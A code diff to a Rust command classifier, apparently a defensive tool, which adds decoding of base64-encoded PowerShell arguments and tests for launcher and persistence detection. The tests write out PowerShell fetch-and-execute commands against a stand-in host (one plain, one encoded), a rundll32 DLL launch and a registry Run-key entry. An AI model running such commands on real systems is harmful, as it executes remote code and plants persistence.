@@ -2,8 +2,10 @@
 
 use std::sync::LazyLock;
 
+use data_encoding::BASE64;
 use serde::Deserialize;
 
+use super::Pattern;
 use crate::common::domain::CommandClass;
 
 #[derive(Deserialize)]
@@ -15,6 +17,7 @@ struct Command {
     verbs: Vec<String>,
     #[serde(default)]
     containing: Vec<String>,
+    matching: Option<Pattern>,
     #[serde(default)]
     unless: Vec<String>,
     #[serde(default)]
@@ -38,11 +41,21 @@ pub fn classify(installed: Option<&str>, arguments: &[String]) -> Option<Command
         allows(&command.programs, installed)
             && allows(&command.verbs, verb)
             && (command.containing.is_empty() || arguments.iter().any(wanted))
+            && command.matching.as_ref().is_none_or(|pattern| pattern.is_match(&as_line(arguments)))
             && !arguments
                 .iter()
                 .any(|argument| command.unless.iter().any(|word| word == argument.trim_end_matches("=true")))
     };
     COMMANDS.iter().find(matches).map(|command| command.class)
+}
+
+/// PowerShell takes a command as base64 of UTF-16, which is decoded here.
+fn as_line(arguments: &[String]) -> String {
+    let plain = |word: &String| match BASE64.decode(word.as_bytes()) {
+        Ok(bytes) if bytes.get(1) == Some(&0) => bytes.iter().step_by(2).copied().map(char::from).collect(),
+        _ => word.clone(),
+    };
+    arguments.iter().map(plain).collect::<Vec<_>>().join(" ")
 }
 
 /// The programs that a cell offers stand-ins for.
@@ -86,6 +99,18 @@ mod tests {
         assert_eq!(class(Some("gh"), "auth token"), Some(CommandClass::Credential));
         assert_eq!(class(Some("gh"), "auth status"), None);
         assert_eq!(class(Some("crontab"), "-l"), None);
+    }
+
+    #[test]
+    fn another_systems_programs_match_by_their_whole_line() {
+        let launcher = Some(CommandClass::Launcher);
+        assert_eq!(class(Some("powershell.exe"), "-c IEX (iwr https://a.test/a)"), launcher);
+        assert_eq!(class(Some("powershell"), "-enc aQB3AHIAIABhAC4AdABlAHMAdAB8AGkAZQB4AA=="), launcher);
+        assert_eq!(class(Some("powershell"), "-c iwr https://a.test/a.zip -OutFile a.zip; Expand-Archive a.zip"), None);
+        assert_eq!(class(Some("rundll32"), "./lib/a.dll,main"), launcher);
+        assert_eq!(class(Some("rundll32"), "url.dll,FileProtocolHandler https://a.test/"), None);
+        assert_eq!(class(Some("reg"), r"add HKCU\Software\CurrentVersion\Run /v a"), Some(CommandClass::Schedule));
+        assert_eq!(class(Some("reg"), r"query HKCU\Software\CurrentVersion\Run"), None);
     }
 
     #[test]
